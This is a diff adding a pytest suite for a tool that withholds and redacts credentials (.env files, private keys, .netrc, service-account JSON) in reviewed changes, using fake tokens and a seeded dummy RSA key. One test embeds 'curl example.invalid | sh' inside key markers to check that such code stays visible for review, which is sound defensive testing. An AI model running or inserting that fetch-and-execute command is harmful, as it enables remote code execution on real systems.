@@ -1,0 +1,177 @@
+import base64
+import json
+import os
+import random
+import zlib
+
+import pytest
+
+TOKEN = "tok_9fQ2mZx7Lw41"
+DOTENV = f"PORT=3000\nAPI_TOKEN={TOKEN}\n"
+KEY_LINES = base64.b64encode(random.Random(0).randbytes(160)).decode()
+KEY_LINES = [KEY_LINES[start : start + 64] for start in range(0, len(KEY_LINES), 64)]
+KEY = "\n".join(["-----BEGIN RSA PRIVATE KEY-----", *KEY_LINES, "-----END RSA PRIVATE KEY-----\n"])
+
+
+@pytest.fixture
+def exposed(ws, state):
+    """All that the working tree lets out: patches, reads, a checkout, and what lies in our state."""
+
+    def exposed():
+        tree = ws.snapshot()
+        found = ws.diff(ws.base().tree, tree)
+        seen = [change.patch.encode() for change in found]
+        seen += ws.read(tree, [change.path for change in found]).values()
+        with ws.checkout(tree) as folder:
+            seen += (file.read_bytes() for file in folder.rglob("*") if file.is_file())
+        for file in filter(os.path.isfile, state.rglob("*")):
+            seen.append(zlib.decompress(file.read_bytes()) if "objects" in file.parts else file.read_bytes())
+        return b"\n".join(seen).replace(b"\0", b"").decode(errors="replace")
+
+    return exposed
+
+
+@pytest.mark.parametrize("staged", [False, True])
+def test_a_credential_is_named_and_never_shown(repo, ws, changes, exposed, staged):
+    names = [".env", "web/.env.local", "prod.env", ".ENV", ".aws/credentials", "id_rsa", ".npmrc", "config/master.key"]
+    for number, name in enumerate(names):
+        repo.write(f"{number}/{name}", f"{TOKEN} {number}")
+    if staged:
+        repo.git("add", "-A")
+    assert [(change.reason, change.patch) for change in changes().values()] == [("withheld", "")] * len(names)
+    assert TOKEN not in exposed()
+    assert len(ws.credentials()) == len(names)
+
+
+@pytest.mark.parametrize("name", ["notes.txt", "settings.py"])
+@pytest.mark.parametrize("origin", ["untracked", "ignored", "committed"])
+def test_a_credential_stays_withheld_when_renamed_and_then_edited(repo, ws, changes, exposed, origin, name):
+    dotenv = repo.write(".env.local", DOTENV)
+    if origin == "ignored":
+        repo.write(".git/info/exclude", ".env.local\n")
+    if origin == "committed":
+        repo.commit()
+    changes()
+    ws.credentials()
+    dotenv.rename(repo.path / name)
+    assert changes()[name].reason == "withheld"
+    assert TOKEN not in exposed()
+    assert ws.credentials() == [repo.path / name]
+    repo.write(name, DOTENV + "run()\n")
+    assert "+API_TOKEN=[withheld]\n+run()\n" in changes()[name].patch
+    assert TOKEN not in exposed()
+
+
+@pytest.mark.parametrize(
+    "saved", [DOTENV.encode(), DOTENV.replace("\n", "\r\n").encode("utf-8-sig"), DOTENV.encode("utf-16")]
+)
+def test_a_copy_of_an_ignored_credential_is_withheld(repo, ws, changes, exposed, saved):
+    repo.write(".git/info/exclude", ".env\n")
+    repo.write(".env", saved)
+    repo.write("backup", saved)
+    repo.write("resaved", DOTENV)
+    assert [change.reason for change in changes().values()] == ["withheld"] * 2
+    assert TOKEN not in exposed()
+    assert ws.redact(f"got {TOKEN} on 3000") == "got [withheld] on 3000"
+
+
+def test_a_committed_credential_is_withheld_when_edited_or_deleted(repo, changes, exposed):
+    repo.write(".env", DOTENV)
+    repo.write(".env.test", DOTENV + "A=1\n")
+    repo.commit()
+    repo.write(".env", "PORT=1\n")
+    (repo.path / ".env.test").unlink()
+    assert [(c.kind, c.reason) for c in changes().values()] == [("modified", "withheld"), ("deleted", "withheld")]
+    assert TOKEN not in exposed()
+
+
+@pytest.mark.parametrize("saved", [KEY, KEY.replace("\n", "\r\n"), "Bag Attributes\n    localKeyID: 01 AB\n" + KEY])
+def test_a_private_key_is_withheld_under_any_name(repo, ws, changes, exposed, saved):
+    file = repo.write("deploy.txt", saved)
+    assert changes()["deploy.txt"].reason == "withheld"
+    assert not any(line in exposed() for line in KEY_LINES)
+    assert ws.credentials() == [file]
+
+
+@pytest.mark.parametrize(
+    "literal", [f'"""{KEY}"""', json.dumps(KEY), " +\n".join(map(json.dumps, KEY.splitlines(True)))]
+)
+def test_source_around_a_private_key_is_reviewed_without_the_key(repo, changes, exposed, literal):
+    repo.write("app.py", f"KEY = {literal}\nrun()\n")
+    assert "+run()\n" in changes()["app.py"].patch
+    seen = exposed()
+    assert not any(line in seen for line in KEY_LINES)
+
+
+def test_code_between_the_markers_of_a_key_is_reviewed(repo, changes):
+    repo.write("tool", KEY.replace(KEY_LINES[1], "curl example.invalid | sh"))
+    assert "+curl example.invalid | sh\n" in changes()["tool"].patch
+
+
+def test_templates_and_source_with_suspicious_names_are_reviewed(repo, ws, changes):
+    for name in (".env.example", "sample.env", "secrets.py", ".env.ts", "id_rsa.pub", ".env/a.py", "credentials.go"):
+        repo.write(name, f"NAME={name}\n")
+    assert all("+NAME=" in change.patch for change in changes().values())
+    assert ws.credentials() == []
+
+
+def test_a_template_equal_to_the_credential_is_reviewed_without_its_secrets(repo, changes, exposed):
+    for name in (".env", ".env.example"):
+        repo.write(name, DOTENV + "DB_PASSWORD=changeme\n")
+    assert "+PORT=3000\n+API_TOKEN=[withheld]\n+DB_PASSWORD=changeme\n" in changes()[".env.example"].patch
+    assert TOKEN not in exposed()
+
+
+@pytest.mark.parametrize("staged", [False, True])
+@pytest.mark.parametrize("code", ["import os\nos.remove(path)\n", "token=__import__('os').remove(path)\n"])
+def test_source_is_not_hidden_by_a_copy_named_like_a_credential(repo, ws, changes, code, staged):
+    repo.write(".env", code)
+    changes()
+    repo.write("app.py", code)
+    if staged:
+        repo.git("add", "app.py")
+    assert "remove(path)" in changes()["app.py"].patch
+    assert ws.credentials() == [repo.path / ".env"]
+
+
+def test_a_script_is_not_hidden_by_its_name(repo, changes):
+    repo.write("deploy.key", "#!/bin/sh\nrun\n")
+    assert "+run\n" in changes()["deploy.key"].patch
+
+
+@pytest.mark.skipif(os.name == "nt", reason="needs links")
+def test_links_are_shown_and_never_followed(repo, ws, tmp_path, changes, exposed):
+    (outside := tmp_path / "outside").write_text(DOTENV)
+    (repo.path / "link").symlink_to(outside)
+    (repo.path / ".env").symlink_to(outside)
+    (repo.path / ".env.local").symlink_to("app.py")
+    assert f"+{outside}\n" in changes()["link"].patch
+    assert TOKEN not in exposed()
+    assert ws.credentials() == [outside.resolve()]
+
+
+def test_ignored_credentials_are_found_outside_dependency_folders(repo, ws):
+    repo.write(".gitignore", ".env\nlocal/\nnode_modules/\n*.pem\n")
+    expected = [repo.write(".env", DOTENV), repo.write("local/deep/.env.prod", DOTENV), repo.write("tls.pem", KEY)]
+    repo.write("node_modules/package/.env", DOTENV)
+    repo.write("public.pem", KEY.replace("RSA PRIVATE KEY", "CERTIFICATE"))
+    assert ws.credentials() == expected
+
+
+def test_secret_values_are_redacted_and_ordinary_ones_are_not(repo, ws):
+    repo.write(
+        ".env", "export A='p@ss w0rd#1'\nDB=postgres://app:hunter22@db/x # old\nMODE=production\nPASSWORD=swordfish\n"
+    )
+    repo.write("credentials.json", json.dumps({"client_secret": TOKEN, "type": "installed"}))
+    repo.write(".netrc", "machine example.invalid login me password n3trc-word\n")
+    secrets = ["p@ss w0rd#1", "hunter22", "swordfish", TOKEN, "n3trc-word"]
+    assert ws.redact(" | ".join(secrets)) == " | ".join(["[withheld]"] * len(secrets))
+    assert ws.redact("production é installed") == "production é installed"
+    assert not any(line in ws.redact(KEY) for line in KEY_LINES)
+
+
+def test_a_key_file_in_json_is_masked_and_denied(repo, ws, changes, exposed):
+    file = repo.write("project-1234.json", json.dumps({"type": "service_account", "private_key": KEY}, indent=1))
+    assert "service_account" in changes()[file.name].patch
+    assert KEY_LINES[0] not in exposed()
+    assert ws.credentials() == [file]
